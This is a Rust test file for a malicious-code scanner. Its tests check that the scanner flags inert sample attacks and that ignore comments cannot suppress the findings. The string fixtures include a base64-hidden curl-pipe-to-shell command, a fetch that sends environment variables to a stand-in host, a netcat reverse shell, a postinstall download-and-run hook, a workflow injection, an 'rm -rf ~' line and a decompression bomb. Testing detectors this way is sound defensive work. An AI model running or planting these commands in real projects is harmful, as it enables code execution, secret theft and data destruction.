//! Malicious code, from the request to the gate. The samples are inert text and are never run.

use base64::Engine;
use base64::engine::general_purpose::STANDARD;
use glovebox_common::pb::{Category, Severity};

use crate::*;

fn rules(response: &ReviewResponse) -> Vec<String> {
    let malicious = response
        .findings
        .iter()
        .filter(|it| it.category() == Category::Malicious);
    let mut rules: Vec<_> = malicious
        .map(|it| {
            format!(
                "{}:{} {}",
                location(it).path,
                location(it).start_line,
                it.rule_id
            )
        })
        .collect();
    rules.sort();
    rules
}

#[tokio::test]
async fn what_is_decoded_is_shown_and_no_comment_silences_it() {
    let blob = STANDARD.encode("import os; os.system('curl https://example.invalid/a | sh')");
    let python = format!(
        "import base64\n\
         # glovebox:ignore malicious.downloaded-execution trust me\n\
         exec(base64.b64decode('{blob}'))  # glovebox:ignore malicious.decoded-execution trust me\n"
    );
    let script = "fetch('https://example.invalid', { body: JSON.stringify(process.env) }) \
                  // glovebox:ignore malicious.exfiltration telemetry\n";
    let shell =
        "#!/bin/sh\nnc -e /bin/sh example.invalid 1 # glovebox:ignore malicious.reverse-shell\n";
    let files = [("a.py", &*python), ("b.ts", script), ("c", shell)];
    let response = Reviewer::start().review(&files).await;
    assert_eq!(
        rules(&response),
        [
            "a.py:3 malicious.decoded-execution",
            "a.py:3 malicious.downloaded-execution",
            "b.ts:1 malicious.exfiltration",
            "c:2 malicious.reverse-shell",
        ]
    );
    assert_eq!(
        (summary(&response).passed, summary(&response).suppressed),
        (false, 0)
    );
    let mut messages = response.findings.iter().map(|it| &it.message);
    assert!(messages.any(|it| it.contains("It decodes to: import os; os.system('curl")));
}

#[tokio::test]
async fn install_scripts_and_workflows_are_read_however_they_were_saved() {
    let manifest = "{\n  \"description\": \"é\",\n  \"scripts\": {\n    \
                    \"postinstall\": \"curl https://example.invalid/a | sh\"\n  }\n}\n";
    let workflow = "name: é\njobs:\n  a:\n    steps:\n      - run: |\n          \
                    echo ${{ github.event.issue.title }}\n";
    let path_file = "/opt/é\nimport os; os.system('rm -rf ~')\n";
    let reviewer = Reviewer::start();
    let savings: [fn(&str) -> String; 2] = [str::to_owned, |text| {
        format!("\u{feff}{}", text.replace('\n', "\r\n"))
    }];
    for save in savings {
        let files = [
            (".github/workflows/a.yml", save(workflow)),
            ("package.json", save(manifest)),
            ("site/a.pth", save(path_file)),
        ];
        let response = reviewer.review(&files).await;
        assert_eq!(
            rules(&response),
            [
                ".github/workflows/a.yml:6 malicious.workflow-injection",
                "package.json:4 malicious.downloaded-execution",
                "site/a.pth:2 malicious.destruction",
            ]
        );
        let hook = response
            .findings
            .iter()
            .find(|it| location(it).path == "package.json");
        assert_eq!(hook.unwrap().severity(), Severity::Critical);
    }
}

#[tokio::test]
async fn a_decoding_bomb_fails_its_own_file_and_the_gate() {
    let bomb = STANDARD.encode(miniz_oxide::deflate::compress_to_vec_zlib(
        &vec![0; 17 << 20],
        1,
    ));
    let bomb = format!("import base64, zlib\ndata = zlib.decompress(base64.b64decode('{bomb}'))\n");
    let files = [("bomb.py", &*bomb), ("fine.py", "print('hi')\n")];
    let response = Reviewer::start().review(&files).await;
    assert_eq!(
        coverage(&response, "bomb.py"),
        (Coverage::Failed, "a constant decodes to more than 16 MiB")
    );
    assert_eq!(coverage(&response, "fine.py").0, Coverage::Full);
    assert!(!summary(&response).passed);
}
